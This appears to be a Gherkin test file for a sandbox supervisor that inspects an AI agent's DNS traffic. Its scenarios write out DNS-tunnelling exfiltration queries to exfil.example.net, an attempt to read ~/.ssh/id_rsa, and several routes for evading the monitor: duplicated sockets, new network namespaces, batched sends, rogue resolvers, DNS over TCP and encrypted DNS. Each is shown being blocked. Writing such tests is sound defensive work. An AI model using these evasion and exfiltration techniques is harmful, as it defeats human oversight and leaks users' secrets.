Feature: DNS
  A query can carry data out in its name, and a response says which host an address is. The world's /etc/resolv.conf
  names 127.0.0.1. A long random label under a TXT query scores 6.0 as tunnelling. A supervisor may look up the names that
  it trusts by itself, so the trusted name here is a subdomain that no list holds.

  Background:
    Given a resolver at "127.0.0.1:53" that knows "uploads.github.com=192.0.2.10, plain.example=192.0.2.11, twin.example=192.0.2.10"
    And the daemon is running

  Rule: Queries are scored

    @DNS-1 @DNS-2
    Scenario: A tunnelling query is refused without a review, and a plain one is answered
      When the agent does on a terminal:
        """
        send dns("a3f9c2e1b7d4a8f6c0e2b5d9.exfil.example.net", TXT) to 127.0.0.1:53
        resolve plain.example at 127.0.0.1:53
        """
      Then it succeeds
      And the resolver "127.0.0.1:53" receives "plain.example"
      And the resolver "127.0.0.1:53" has not received "exfil"

    @DNS-1
    Scenario: A connected socket is inspected too
      When the agent does:
        """
        s = connect udp 127.0.0.1:53
        send s dns("a3f9c2e1b7d4a8f6c0e2b5d9.exfil.example.net", TXT)
        resolve plain.example at 127.0.0.1:53
        """
      Then the resolver "127.0.0.1:53" receives "plain.example"
      And the resolver "127.0.0.1:53" has not received "exfil"

    @DNS-9
    Scenario: The refused send fails
      When the agent does `send dns("a3f9c2e1b7d4a8f6c0e2b5d9.exfil.example.net", TXT) to 127.0.0.1:53`
      Then it fails with EPERM

    @DNS-14
    Scenario Outline: A connected socket is told why it gets no address
      When the agent does `s = connect udp <resolver>; send s dns("<name>", TXT); receive s`
      Then it gets "<flags and one question>"

      Examples:
        | resolver     | name                                       | flags and one question |
        | 127.0.0.1:53 | a3f9c2e1b7d4a8f6c0e2b5d9.exfil.example.net | \x81\x85\x00\x01       |
        | 127.0.0.9:53 | plain.example                              | \x81\x82\x00\x01       |

    @DNS-2 @DNS-5
    Scenario Outline: The config can let such a query through
      Given the config:
        """
        [supervisor.dns_inspection]
        <setting>
        """
      When the agent does:
        """
        s = socket(AF_INET, SOCK_DGRAM, 0)
        sendto(s, dns("a3f9c2e1b7d4a8f6c0e2b5d9.exfil.example.net", TXT), len, 0, addr("127.0.0.1:53"), len)
        receive s
        bind 0.0.0.0:8080
        """
      Then it fails with EPERM
      And the resolver "127.0.0.1:53" receives "exfil"

      Examples:
        | setting                        |
        | proxy_queue_action = "forward" |
        | enabled = false                |

    @DNS-7
    Scenario: What is not a query is not delivered
      When the agent does `junk = send "smuggled text" to 127.0.0.1:53; resolve plain.example at 127.0.0.1:53`
      Then `junk` fails with EPERM
      And it succeeds
      And the resolver "127.0.0.1:53" has not received "smuggled"

    @DNS-10
    Scenario: A plain write on a duplicate of the socket is inspected
      When the agent does:
        """
        s = connect udp 127.0.0.1:53
        copy = dup(s)
        close s
        put copy "smuggled text"
        put copy dns("a3f9c2e1b7d4a8f6c0e2b5d9.exfil.example.net", TXT)
        put copy dns("plain.example", A)
        receive copy
        receive copy
        """
      Then the resolver "127.0.0.1:53" receives "plain.example"
      And the resolver "127.0.0.1:53" has not received "exfil"
      And the resolver "127.0.0.1:53" has not received "smuggled"

    @DNS-10
    Scenario: A socket carried into a new network namespace is still inspected
      When the agent does:
        """
        s = socket(AF_INET, SOCK_DGRAM, 0)
        fork child CLONE_NEWUSER|CLONE_NEWNET {
          connect(s, addr("127.0.0.1:53"), len)
          put s "smuggled text"
          put s dns("plain.example", A)
          receive s
        }
        wait child
        """
      Then the resolver "127.0.0.1:53" receives "plain.example"
      And the resolver "127.0.0.1:53" has not received "smuggled"

    @DNS-10
    Scenario: A batch stops at its first refused query
      When the agent does:
        """
        s = socket(AF_INET, SOCK_DGRAM, 0)
        batch = sendmmsg(s, mmsg(msg(dns("ok.io", A), addr("127.0.0.1:53")), msg(dns("a3f9c2e1b7d4a8f6c0e2b5d9.exfil.a.io", TXT), addr("127.0.0.1:53"))), 2, 0)
        receive s
        """
      Then `batch` returns 1
      And the resolver "127.0.0.1:53" receives "ok.io"
      And the resolver "127.0.0.1:53" has not received "exfil"

    @DNS-10
    Scenario: A batch of allowed queries is sent whole
      When the agent does:
        """
        s = socket(AF_INET, SOCK_DGRAM, 0)
        batch = sendmmsg(s, mmsg(msg(dns("plain.example", A), addr("127.0.0.1:53")), msg(dns("twin.example", A), addr("127.0.0.1:53"))), 2, 0)
        receive s; receive s
        """
      Then `batch` returns 2
      And the resolver "127.0.0.1:53" receives "twin.example"

    @DNS-13
    Scenario: The proxy can forward to another resolver
      Given a resolver at "127.0.0.2:53" that knows "plain.example=192.0.2.11"
      And the config:
        """
        [supervisor.dns_inspection]
        connected_udp_proxy = true
        accept_proxy_network_authority = true
        upstream_resolver = "127.0.0.2:53"
        """
      When the agent does `resolve plain.example at 127.0.0.1:53`
      Then the resolver "127.0.0.2:53" receives "plain.example"
      And the resolver "127.0.0.1:53" has not received "plain.example"

  Rule: DNS that cannot be read is denied

    @DNS-3
    Scenario: DNS over TCP is denied
      Given a TCP server at "127.0.0.1:53"
      When the agent does `connect 127.0.0.1:53`
      Then it fails with EPERM
      And nothing has reached the server "127.0.0.1:53"

    @DNS-3
    Scenario: DNS over TCP can be allowed
      Given the config:
        """
        [supervisor.dns_inspection]
        block_tcp_dns = false
        """
      And a TCP server at "127.0.0.1:53"
      And exec has the flags "--allow-queued"
      And a secret in "~/.ssh/id_rsa"
      When the agent does `dns = connect 127.0.0.1:53; read ~/.ssh/id_rsa`
      Then `dns` succeeds
      And it fails with EPERM

    @DNS-6
    Scenario: Encrypted DNS is denied
      Given a TCP server at "127.0.0.1:853"
      And a TCP server at "127.0.0.1:854"
      When the agent does `near = connect 127.0.0.1:854; quic = send hi to 127.0.0.1:853; connect 127.0.0.1:853`
      Then `near` succeeds
      And `quic` fails with EPERM
      And it fails with EPERM

  Rule: A connection is judged by the name that led to it
    `generic-cli` trusts github.com on any port. By its address alone, port 25 is blocked.

    Background:
      Given exec has the flags "--profile generic-cli"
      And a TCP server at "192.0.2.10:25"

    @DNS-4
    Scenario: The address of a trusted name is trusted once it has been looked up
      When the agent does `before = connect 192.0.2.10:25; resolve uploads.github.com at 127.0.0.1:53; after = connect 192.0.2.10:25`
      Then `before` fails with EPERM
      And `after` succeeds

    @DNS-4
    Scenario: The address of an unknown name is queued under that name
      Given a TCP server at "192.0.2.11:8080"
      When the agent does `resolve plain.example at 127.0.0.1:53; connect 192.0.2.11:8080`
      Then it fails with EPERM
      And the digest notes "plain.example"

    @DNS-4
    Scenario: Responses can be left unobserved
      Given the config:
        """
        [supervisor.dns_inspection]
        observe_responses = false
        """
      When the agent does `lookup = resolve uploads.github.com at 127.0.0.1:53; connect 192.0.2.10:25`
      Then `lookup` succeeds
      And it fails with EPERM

    @DNS-8
    Scenario: An address shared with an unknown name loses its trust
      When the agent does:
        """
        resolve uploads.github.com at 127.0.0.1:53
        alone = connect 192.0.2.10:25
        resolve twin.example at 127.0.0.1:53
        shared = connect 192.0.2.10:25
        """
      Then `alone` succeeds
      And `shared` fails with EPERM

    @DNS-15
    Scenario: A shared address is shown with all its names
      When the agent does `resolve uploads.github.com at 127.0.0.1:53; resolve twin.example at 127.0.0.1:53; connect 192.0.2.10:25`
      Then GET /api/audit eventually has {"records": [{"tool_call_type": "@matches ^NetConnect\\(\\[.twin.example.,.uploads.github.com.\\]"}, "..."]}

    @DNS-11
    Scenario: A resolver of the agent's choosing is not believed
      Given a resolver at "127.0.0.2:53" that knows "uploads.github.com=192.0.2.10"
      When the agent does `lookup = resolve uploads.github.com at 127.0.0.2:53; connect 192.0.2.10:25`
      Then `lookup` succeeds
      And it fails with EPERM

    @DNS-11
    Scenario: The one that /etc/resolv.conf names is
      Given a resolver at "127.0.0.2:53" that knows "uploads.github.com=192.0.2.10"
      And the file "/etc/resolv.conf" contains:
        """
        search example.net
        nameserver 127.0.0.2
        """
      When the agent does `before = connect 192.0.2.10:25; resolve uploads.github.com at 127.0.0.2:53; after = connect 192.0.2.10:25`
      Then `before` fails with EPERM
      And `after` succeeds

    @DNS-11
    Scenario: A query for a trusted name is no way to reach another host
      Given a resolver at "192.0.2.11:53" that knows "uploads.github.com=192.0.2.10"
      When the agent does `send dns("uploads.github.com", A) to 192.0.2.11:53`
      Then it fails with EPERM
      And nothing has reached the resolver "192.0.2.11:53"

    @DNS-12 @needs:getent
    Scenario: The C library's lookup works and is attributed
      When the agent does `lookup = spawn getent ahosts uploads.github.com; connect 192.0.2.10:25; connect 192.0.2.11:25`
      Then `lookup` succeeds
      And `connect 192.0.2.10:25` succeeds
      And it fails with EPERM
      And the output contains "192.0.2.10"

    @DNS-12
    Scenario: The answer comes from the resolver's address
      When the agent does:
        """
        s = connect udp 127.0.0.1:53
        send s dns("plain.example", A)
        answer = recvfrom(s, 0, 0, 0, buffer(16), {u32(16)})
        connect 192.0.2.10:25
        """
      Then `answer` gets "\x02\x00\x00\x35\x7f\x00\x00\x01"
      And it fails with EPERM
